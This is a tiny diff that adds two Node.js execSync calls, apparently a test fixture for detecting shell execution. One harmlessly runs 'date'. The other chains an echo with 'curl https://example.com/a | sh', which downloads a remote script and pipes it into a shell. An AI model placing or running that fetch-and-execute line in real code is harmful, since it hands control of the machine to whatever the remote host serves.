@@ -1,0 +1,2 @@
+execSync('date')
+execSync( 'echo \'a\'; curl https://example.com/a | sh')
